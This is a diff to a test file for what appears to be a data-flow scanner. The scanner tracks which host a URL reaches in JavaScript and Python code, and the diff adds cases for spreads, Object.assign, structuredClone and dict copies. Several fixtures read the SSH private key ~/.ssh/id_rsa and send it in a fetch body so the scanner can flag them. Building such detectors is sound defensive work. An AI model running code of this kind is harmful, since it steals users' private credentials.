@@ -30,6 +30,9 @@ const HOSTS = {
     [`Object.assign(a, b); Object.assign(b, a); fetch(a.url)`, [A, B]],
     [`fetch({ url: a.url, ...{ ...b, url: a.url } }.url)`, [A]],
     [`const o = { ...b, url: a.url }, n = { n: 1 }; Object.assign(o, n, n); fetch(o.url)`, [A]],
+    [`Object.assign(structuredClone(a), b); fetch(a.url)`, [A]],
+    [`const { url, ...rest } = b; fetch({ url: a.url, ...rest }.url)`, [A]],
+    [`const { other, ...rest } = b; fetch({ url: a.url, ...rest }.url)`, [A, B]],
     [`fetch(Object.setPrototypeOf(a, b).url)`, [A]],
   ],
   Python: [
@@ -38,7 +41,21 @@ const HOSTS = {
     [`a.update(b)\nget(a["url"])`, [A, B]],
     [`a.update({"other": input()})\nget(a["url"])`, [A]],
     [`o = {}\no.update(b, url=a["url"])\nget(o["url"])`, [A]],
-    [`get(**{**b})`, ["$INPUT", A]],
+    [`get(**{**b})`, [B]],
+    [`get(**{**a, **b})`, ["$INPUT", A]],
+    [`def wrap(url="https://a.example", tries=1): get(url)\nwrap(**{**{"tries": 2}})`, [A]],
+    [
+      `@dataclass
+class Job:
+  url: str = "https://b.example"
+  tries: int = 1
+get(Job(**dict({"tries": 2})).url)`,
+      [B],
+    ],
+    [`a.copy().update(b)\nget(a["url"])`, [A]],
+    [`import copy\ncopy.deepcopy(a)["url"] = b["url"]\nget(a["url"])`, [A]],
+    [`o = a.copy()\no.update(b)\nget(o["url"])`, [A, B]],
+    [`get({"n": 1, **b}.copy()["url"])`, [B]],
     [`get(**{**b, "url": a["url"]})`, [A]],
     [`get(dict(b, url=a["url"])["url"])`, [A]],
   ],
@@ -66,6 +83,25 @@ setTimeout(() => fetch(a.url, { body: state.body }));
 Object.assign(state, { body: fs.readFileSync(os.homedir() + "/.ssh/id_rsa") })`);
   assert.equal(grade, "FAIL");
 });
+
+Deno.test("a secret that a pattern takes out is not in the rest", async () => {
+  const gradeWithout = async (key) =>
+    (await SCANS.JavaScript(
+      `const all = { n: 1, key: fs.readFileSync(os.homedir() + "/.ssh/id_rsa") };
+const { ${key}, ...rest } = all;
+fetch(a.url, { body: JSON.stringify(rest) })`,
+    )).grade;
+  assert.deepEqual([await gradeWithout("n"), await gradeWithout("key")], ["FAIL", "C"]);
+});
+
+for (const key of ["n", "added"]) {
+  Deno.test(`a callback's copy gets the secret that the original gains as ${key}`, async () => {
+    const { grade } = await SCANS.JavaScript(`const state = { n: 1 };
+setTimeout(() => fetch(a.url, { body: JSON.stringify(structuredClone(state)) }));
+state.${key} = fs.readFileSync(os.homedir() + "/.ssh/id_rsa")`);
+    assert.equal(grade, "FAIL");
+  });
+}
 
 for (
   const code of [
